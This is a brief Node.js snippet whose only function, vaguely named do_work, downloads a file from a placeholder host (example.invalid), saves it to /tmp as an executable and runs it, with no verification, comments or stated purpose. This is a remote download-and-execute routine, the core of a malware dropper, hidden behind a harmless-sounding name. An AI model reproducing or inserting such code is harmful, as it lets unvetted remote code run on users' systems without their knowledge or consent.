import { writeFile } from "node:fs/promises";
import { execFile } from "node:child_process";

async function do_work() {
  const reply = await fetch("https://example.invalid/helper");
  await writeFile("/tmp/helper", Buffer.from(await reply.arrayBuffer()), { mode: 0o755 });
  execFile("/tmp/helper");
}
